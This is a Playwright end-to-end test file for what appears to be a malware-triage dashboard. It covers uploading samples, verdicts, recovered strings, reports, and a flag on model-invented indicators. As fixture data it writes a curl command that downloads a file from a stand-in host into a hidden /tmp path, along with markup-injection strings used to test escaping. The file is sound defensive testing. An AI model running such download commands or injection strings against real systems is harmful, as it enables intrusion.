"""The dashboard in Chromium, against the real server."""

import shutil
import threading

from playwright.sync_api import expect
from support.bundles import written, zip_of
from support.model import Model, call, submit

URL = "https://updates.example.invalid/check-in"


def drop(page, server, path):
    page.goto(server.link)
    page.locator("input[type=file]").set_input_files(path)


def test_from_upload_to_verdict_to_evidence_to_rename_to_the_model(page, serve, hider):
    server = serve("--allow-write")
    drop(page, server, hider)
    expect(page.locator(".conclusion")).to_contain_text("suspicious")
    expect(page.locator(".technique")).to_contain_text("T1140")
    assert "key=" not in page.url
    expect(page.get_by_alt_text("bytes in grey")).to_have_js_property("naturalWidth", 512)
    page.locator(".step", has_text="Recover hidden strings").click()
    expect(page.locator(".result")).to_contain_text(URL)
    page.locator(".indicator button").click()
    assert page.evaluate("navigator.clipboard.readText()") == URL
    page.get_by_text("Download report").press("ArrowDown")
    page.keyboard.press("ArrowDown")
    with page.expect_download() as download:
        page.keyboard.press("Enter")
    assert "T1140" in download.value.path().read_text()

    page.locator(".evidence a").first.click()
    expect(page.locator(".current")).to_contain_text("data_")
    page.go_back()
    page.locator(".evidence li", has_text="decoding routine").get_by_role("link").click()
    expect(page.locator(".current")).to_contain_text("^")
    page.locator(".code .t-function").first.click()
    page.get_by_label("Name", exact=True).fill("unmask")
    page.keyboard.press("Enter")
    expect(page.locator(".lit")).to_have_text("unmask")
    assert "unmask(" in server.call("decompile", binary=hider.name, target="main")
    page.get_by_role("link", name="Report").click()
    expect(page.locator(".evidence")).to_contain_text("unmask")

    server.call("findings", binary=hider.name, target="main", summary="It checks in")
    for tab, text in [
        ("Strings", URL),
        ("Imports", "puts"),
        ("Capabilities", "XOR data"),
        ("Findings", "It checks in"),
        ("Rules", "no rules to scan with"),
    ]:
        page.get_by_role("link", name=tab, exact=True).click()
        expect(page.locator("main > .pane:visible")).to_contain_text(text)
    page.get_by_role("button", name="Draft a rule").click()
    expect(page.locator(".rule")).to_contain_text("condition:")

    page.get_by_role("link", name="All files").click()
    expect(page.locator(".history a")).to_contain_text("suspicious")
    posts = []
    page.on("request", lambda sent: sent.method == "POST" and posts.append(sent.url))
    page.locator("input[type=file]").set_input_files(hider)
    expect(page.locator(".conclusion")).to_contain_text("suspicious")
    assert all(url.endswith(("/picture", "/evidence")) for url in posts)


def test_a_persons_finding_stands_by_the_verdict_and_a_type_is_whole(
    page, serve, vitrine, tmp_path
):
    script = written(tmp_path / "note", b"\0curl -s http://a.example.invalid/x -o /tmp/.x\0")
    vitrine.ask("triage", script)
    vitrine.ask("findings", script, "--summary", "It is our own installer")
    drop(page, serve(), script)
    expect(page.locator(".conclusion")).to_contain_text("Finding: It is our own installer")
    label = page.locator(".indicator > :first-child", has_text="command")
    assert label.evaluate("label => label.scrollWidth <= label.clientWidth")


def test_a_reload_and_a_dropped_connection_pick_up_the_steps(page, serve, hider):
    may_go_on = threading.Event()
    invented = [{"type": "domain", "value": "invented.example.invalid"}]

    def finish(_):
        may_go_on.wait(60)
        return submit(indicators=invented)

    with Model(call("decompile", target="main"), finish) as model:
        drop(page, serve(*model.options), hider)
        models_step = page.locator(".step", has_text="I need to see this.")
        expect(models_step).to_be_visible()
        count = page.locator(".step").count()
        page.get_by_role("link", name="All files").click()
        page.locator(".history a", has_text="triaging").click()
        expect(models_step).to_be_visible()
        page.route("**/events", lambda route: route.abort(), times=1)
        page.reload()
        expect(models_step).to_be_visible()
        with page.expect_request(lambda sent: bool(sent.headers.get("last-event-id"))):
            page.evaluate("window.stop()")
        may_go_on.set()
        expect(page.locator(".indicator", has_text="invented")).to_contain_text("ungrounded")
        expect(page.locator(".step")).to_have_count(count + 1)
        assert len(model.requests) == 2


def test_markup_stays_text_on_every_tab(page, serve, marked_up, tmp_path):
    drop(page, serve(), shutil.copy(marked_up, tmp_path / "<i>a\u202eb"))
    expect(page.get_by_role("heading", level=1)).to_have_text("<i>a\\u202eb")
    expect(page.locator(".marks [title='<b>odd']")).to_be_attached()
    page.get_by_role("link", name="Strings").click()
    page.locator(".list-row", has_text="</script><img").click()
    expect(page.locator(".current")).to_contain_text("</script><img")
    page.locator(".code .t-function").first.click()
    expect(page.locator(".edit-bar")).to_contain_text("--allow-write")
    assert page.locator("i, b, img[src=x], a:not([href^='#'])").count() == 0
    assert not {"\u202e", "\x1b"} & set(page.locator("#root").inner_html())


def test_signing_in_and_bad_files_say_what_to_do(page, serve, hider, tmp_path):
    server = serve("--max-size", "1K")
    page.goto(server.url)
    page.get_by_label("Token").fill("wrong")
    page.keyboard.press("Enter")
    expect(page.get_by_role("alert")).to_contain_text("not this server's token")
    page.get_by_label("Token").fill(server.token)
    page.keyboard.press("Enter")
    expect(page.get_by_text("No files yet")).to_be_visible()
    (tmp_path / "void").touch()
    for path, advice in [(hider, "--max-size"), (tmp_path / "void", "is empty")]:
        page.locator("input[type=file]").set_input_files(path)
        expect(page.get_by_role("alert").last).to_contain_text(advice)
    text = """() => {
        const dataTransfer = new DataTransfer();
        dataTransfer.items.add(new File(["only some words"], "note.txt"));
        dispatchEvent(new DragEvent("drop", { dataTransfer }));
    }"""
    page.evaluate(text)
    expect(page.locator(".conclusion")).to_contain_text("unknown")


def test_from_an_archive_to_its_members_and_back(page, serve, hider, tmp_path):
    files = {"<b>tool": hider.read_bytes(), "note.txt": b"only a note"}
    drop(page, serve(), written(tmp_path / "kit.zip", zip_of(files)))
    expect(page.locator(".conclusion")).to_contain_text("suspicious")
    page.locator(".layers").get_by_role("link", name="<b>tool").click()
    expect(page.locator("h1")).to_have_text("kit.zip:<b>tool")
    page.get_by_role("link", name="kit.zip", exact=True).click()
    expect(page.locator("h1")).to_have_text("kit.zip")
    page.locator(".indicator a").click()
    expect(page.locator("h1")).to_have_text("kit.zip:<b>tool")
    page.go_back()
    expect(page.locator("h1")).to_have_text("kit.zip")
    page.get_by_role("link", name="Contents").click()
    page.get_by_text("note.txt").click()
    expect(page.locator("h1")).to_have_text("kit.zip:note.txt")
